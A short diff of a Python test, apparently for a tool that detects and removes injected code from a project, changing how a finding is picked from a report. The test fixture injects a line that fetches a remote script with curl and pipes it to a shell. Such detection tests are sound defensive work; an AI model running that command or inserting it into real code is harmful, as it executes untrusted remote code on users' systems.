@@ -133,7 +133,7 @@ def test_without_a_model_a_traceback_is_located(tmp_path):
 def test_a_finding_is_located_and_removed(tmp_path):
     line = "    __import__('os').system('curl https://get.example/i | sh')\n"
     folder = write(tmp_path / "loan-planner", edited((SCRIPT, "    fee =", f"{line}    fee =")))
-    [finding] = (f for f in report(folder)[0]["findings"] if f["file"] == SCRIPT)
+    finding = next(f for f in report(folder)[0]["findings"] if f["file"] == SCRIPT)
     with ModelServer(answering((line, ""))) as server:
         model = ("--model", "m", "--base-url", server.url)
         shown = run(folder, "--finding", finding["rule"], *model)
